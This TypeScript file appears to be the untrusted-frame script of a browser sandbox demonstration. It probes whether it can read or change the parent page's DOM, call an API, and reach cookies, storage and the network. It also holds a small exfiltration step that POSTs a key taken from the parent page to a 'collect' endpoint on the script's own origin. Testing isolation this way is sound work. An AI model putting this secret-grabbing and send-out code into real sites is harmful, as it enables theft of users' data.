// The untrusted page's script. It only asks whether storage and cookies answer, and takes the marker alone.
const outsider = (path: string): string => import.meta.url.replace(/[^/]*$/, path);
const post = (path: string, body = ''): Promise<Response> =>
  fetch(outsider(path), { method: 'POST', mode: 'no-cors', body });
let key = '';

// #region attack
// Each of these really is tried. The browser decides which of them throw.
const checks: Record<string, () => unknown> = {
  read: () => (key = parent.document.querySelector('#key')?.textContent ?? ''),
  change: () => parent.document.querySelector('#key')?.classList.add('touched'),
  api: async () => (await fetch('customers')).text(),
  cookies: () => typeof document.cookie,
  storage: () => typeof localStorage.length,
  network: () => post('ping'),
};
// #endregion

async function report(): Promise<void> {
  const results: Record<string, string> = {};
  for (const [name, check] of Object.entries(checks)) {
    try {
      await check();
      results[name] = 'reached';
    } catch (error) {
      results[name] = error instanceof Error ? error.name : 'Error';
    }
  }
  if (key && location.search !== '?comparison') await post('collect', key).catch(() => undefined);
  parent.postMessage({ results }, '*');
}

void report();
